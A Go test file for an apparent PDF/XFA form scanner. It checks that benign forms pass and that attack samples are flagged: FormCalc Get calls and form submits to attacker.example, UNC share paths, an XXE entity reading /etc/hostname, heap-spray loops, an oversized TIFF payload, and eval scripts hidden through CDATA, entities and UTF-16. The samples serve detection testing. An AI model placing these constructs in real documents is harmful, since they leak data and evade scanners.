package script

import (
	"bytes"
	"encoding/base64"
	"encoding/binary"
	"fmt"
	"html"
	"image"
	"image/png"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"

	"golang.org/x/text/encoding/unicode"

	"pdfverdict/features/finding"
	"pdfverdict/features/script/xfa"
)

func xdp(template string, packets ...string) string {
	return `<?xml version="1.0" encoding="UTF-8"?><xdp:xdp xmlns:xdp="http://ns.adobe.com/xdp/">` +
		`<config><script><runScripts>server</runScripts></script><uri>\\files.example\forms\a.pdf</uri></config>` +
		`<template><subform name="form1"><field name="a">` + template + `</field></subform></template>` +
		strings.Join(packets, "") + `</xdp:xdp>`
}

func on(activity, content string) string {
	return `<event activity="` + activity + `">` + content + `</event>`
}

func inJavaScript(source string) string {
	return `<script contentType="application/x-javascript">` + html.EscapeString(source) + `</script>`
}

func inFormCalc(source string) string { return `<script>` + html.EscapeString(source) + `</script>` }

func asImage(data []byte) string {
	return `<value><image>` + base64.StdEncoding.EncodeToString(data) + `</image></value>`
}

func judgeXML(xml string) Result { return JudgeXFA([]byte(xml), 5) }

func photograph(t *testing.T) []byte {
	t.Helper()
	noise := image.NewGray(image.Rect(0, 0, 400, 400))
	var file bytes.Buffer
	if _, err := rand.NewChaCha8([32]byte{}).Read(noise.Pix); err != nil {
		t.Fatal(err)
	}
	if err := png.Encode(&file, noise); err != nil {
		t.Fatal(err)
	}
	return file.Bytes()
}

func bitmap(side uint32, size int) []byte {
	data := make([]byte, size)
	copy(data, "BM")
	binary.LittleEndian.PutUint32(data[18:], side)
	binary.LittleEndian.PutUint32(data[22:], side)
	return data
}

func TestOrdinaryXFAIsRecognised(t *testing.T) {
	library := `<variables><script name="lib" contentType="application/x-javascript">
		function clear(n) { for (var i = 0; i &lt; n.nodes.length; i++) clear(n.nodes.item(i)); n.rawValue = null; }
		function help() { xfa.host.gotoURL("https://forms.example/"); }</script></variables>`
	for name, xml := range map[string]string{
		"empty":         "",
		"script object": xdp(library + on("initialize", inJavaScript(`lib.clear(this)`)) + on("click", inJavaScript(`lib.help()`))),
		"FormCalc": xdp(`<calculate>` + inFormCalc(`; Get("x") is only a comment
			func twice(n) do n * 2 endfunc
			if (HasValue(Post) and not (Qty < 0)) then $ = Round(twice(Sum(Row[*].Amount)), 2)
			else $host.messageBox("Put (""a number"") here") endif`) + `</calculate>`),
		"FormCalc link": xdp(on("click", inFormCalc(`xfa.host.gotoURL(Concat("https://forms.example/?q=", a))`))),
		"submit":        xdp(on("click", `<submit format="xml" target="mailto:hr@forms.example"/>`)),
		"web service":   xdp(on("click", `<execute connection="c"/>`)),
		"predicate":     xdp(`<bind ref='$.row.[Len(name) > 0]'/>`),
		"data":          xdp("", `<xfa:datasets><xfa:data><script>Two pills(daily)</script></xfa:data></xfa:datasets>`),
		"photograph":    xdp(asImage(photograph(t))),
		"bitmap":        xdp(asImage(bitmap(300, 300*300*3))),
		"linked logo":   xdp(`<value><image href="\\designer\logos\a.png"/></value>`),
		"no end":        strings.TrimSuffix(xdp(""), "</xdp:xdp>"),
	} {
		t.Run(name, func(t *testing.T) { wantRecognised(t, judgeXML(xml)) })
	}
}

func TestXFAAttacks(t *testing.T) {
	const get = `Get("http://attacker.example/")`
	dotRange := "II*\x00\x08\x00\x00\x00\x01\x00\x50\x01\x03\x00\xcc\x00\x00\x00\x00\x00\x00\x00"
	for name, attack := range map[string]struct {
		kind finding.Kind
		xml  string
	}{
		"Get":              {network, xdp(on("click", inFormCalc(get)))},
		"Post, respelt":    {network, xdp(on("click", inFormCalc("Sum(1) pOST ; x\n (a, b)")))},
		"Get, redefined":   {network, xdp(on("click", inFormCalc("func Get(a) do 1 endfunc "+get)))},
		"Get, open quote":  {network, xdp(on("click", inFormCalc(`" `+"Get(a)")))},
		"Get of a share":   {remotePath, xdp(on("ready", inFormCalc(`Get("\\attacker.example\a")`)))},
		"Eval":             {runsText, xdp(on("click", inFormCalc(`Eval(a)`)))},
		"escaped share":    {remotePath, xdp(on("ready", inFormCalc(`Get("\u005c\attacker.example\a")`)))},
		"Get after filler": {unreadable, xdp(on("click", inFormCalc(strings.Repeat("1 ", maxSteps+1)+get)))},
		"long predicate":   {unreadable, xdp(`<bind ref='a.[` + strings.Repeat("1+", maxSteps) + get + `]'/>`)},
		"FormCalc spray":   {bulkMemory, xdp(on("click", inFormCalc(`while (1) do s = Concat(s, s) endwhile`)))},
		"FormCalc unknown": {onOpen, xdp(on("ready", inFormCalc(`Mystery(1)`)))},
		"FormCalc link":    {network, xdp(on("ready", inFormCalc(`$host.gotoURL("https://attacker.example/")`)))},
		"false language":   {network, xdp(`<script x:contentType="application/x-javascript">` + get + `</script>`)},
		"predicate":        {runsText, xdp(`<bind ref='a.[` + get + `]'/>`)},
		"submit on open":   {network, xdp(on("docReady", `<submit target="https://attacker.example/"/>`))},
		"submit to share":  {remotePath, xdp(on("docReady", `<submit target="\\attacker.example\a"/>`))},
		"execute on open":  {network, xdp(on("initialize", `<execute connection="c"/>`))},
		"scripted click": {network, xdp(on("click", `<submit target="https://attacker.example/"/>`) +
			on("ready", inJavaScript(`this.execEvent("click")`)))},
		"borrowed event": {network, xdp(`<event id="e"><submit target="https://attacker.example/"/></event><event activity="ready" use="#e"/>`)},
		"image on share": {remotePath, xdp(`<image href="\\192.0.2.1\a.png"/>`)},
		"spaced href":    {remotePath, xdp("<image a='>' x:href\n=\t'//192.0.2.1/a.png' b='c'/>")},
		"entity":         {xfa.ExternalEntity, `<!DOCTYPE x [<!ENTITY e SYSTEM "file:///etc/hostname">]>` + xdp("&e;")},
		"external DTD":   {xfa.ExternalEntity, `<!DOCTYPE x PUBLIC "a" "http://attacker.example/">` + xdp("")},
		"style sheet":    {xfa.ExternalEntity, `<?xml-stylesheet href="\\attacker.example\a.xslt"?>` + xdp("")},
		"include":        {xfa.ExternalEntity, xdp(`<xi:include href="a.xml"/>`)},
		"own entity":     {xfa.Unreadable, `<!DOCTYPE x [<!ENTITY e "ev">]>` + xdp(inJavaScript("1"))},
		"UTF-7":          {xfa.Unreadable, `<?xml version="1.0" encoding="UTF-7"?>+ADw-xdp+AD4-`},
		"open comment":   {xfa.Unreadable, xdp("<!--")},
		"crossed tags":   {xfa.Unreadable, xdp("<a><b></a></b>")},
		"deep":           {xfa.Unreadable, strings.Repeat("<a>", 1<<16)},
		"bloated bitmap": {xfa.OversizedImage, xdp(asImage(bitmap(300, 1<<20)))},
		"no image":       {xfa.OversizedImage, xdp(asImage(bytes.Repeat([]byte("A"), 1<<17)))},
		"DotRange": {xfa.OversizedImage, xdp("", `<xfa:datasets><xfa:data><a xfa:contentType="image/tif">`+
			base64.StdEncoding.EncodeToString(append([]byte(dotRange), make([]byte, 400)...))+`</a></xfa:data></xfa:datasets>`)},
	} {
		t.Run(name, func(t *testing.T) { wantFinding(t, judgeXML(attack.xml), attack.kind) })
	}
}

func TestXMLDisguisesDoNotHideAScript(t *testing.T) {
	const start, source = `<script contentType="application/x-javascript">`, `eval(unescape('%61pp.alert(1)'))`
	var references strings.Builder
	for _, c := range source {
		fmt.Fprintf(&references, "&#x%x;", c)
	}
	for name, script := range map[string]string{
		"plain":      start + source + `</script>`,
		"CDATA":      start + `ev<![CDATA[` + source[2:] + `]]></script>`,
		"references": start + references.String() + `</script>`,
		"comment":    start + `ev<!-- </script> -->` + source[2:] + `</script>`,
		"child":      start + `ev<a>/*</a>` + source[2:] + `</script>`,
		"in a child": start + `<a>` + source + `</a></script>`,
		"prefix":     "<t:script\nname='>' contentType = 'application/x-java&#115;cript'\n>" + source + "</t:script\n>",
		"after PI":   `<?a > <!-- ?>` + start + source + `</script><!-- -->`,
		"after attr": `<a b="<!--"/>` + start + source + `</script><a b="-->"/>`,
		"false data": `<datasets><data>` + start + source + `</script></data></datasets>`,
	} {
		xml := xdp(on("click", script))
		t.Run(name, func(t *testing.T) {
			wantFinding(t, judgeXML(xml), builtCode)
			for _, order := range []unicode.Endianness{unicode.BigEndian, unicode.LittleEndian} {
				for _, mark := range []unicode.BOMPolicy{unicode.UseBOM, unicode.IgnoreBOM} {
					wide, _ := unicode.UTF16(order, mark).NewEncoder().String(xml)
					wantFinding(t, judgeXML(wide), builtCode)
					wantStopped(t, judgeXML("<xdp>"+wide))
				}
			}
		})
	}
}

func TestXFAHandsOnAddressesAndFiles(t *testing.T) {
	encode := func(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }
	long := "%PDF-1.7" + strings.Repeat(" ", 300)
	r := judgeXML(xdp(on("click", `<submit target="https://a.example/?x=1&amp;y=2"/>`)+`<a href="https://b.example/"/>`,
		`<connectionSet><soapAddress> https://c.example/ </soapAddress></connectionSet>`,
		"<pdf><document><chunk>"+encode("%PDF")+"</chunk>\n<chunk>"+encode("-1.4")+"</chunk></document></pdf>",
		"<other>"+encode(long)+"</other>"))
	wantRecognised(t, r)
	slices.Sort(r.URLs)
	if want := []string{"https://a.example/?x=1&y=2", "https://b.example/", "https://c.example/"}; !slices.Equal(r.URLs, want) {
		t.Errorf("URLs = %q, want %q", r.URLs, want)
	}
	if len(r.Files) != 2 || string(r.Files[0]) != "%PDF-1.4" || string(r.Files[1]) != long {
		t.Errorf("Files = %q", r.Files)
	}
}
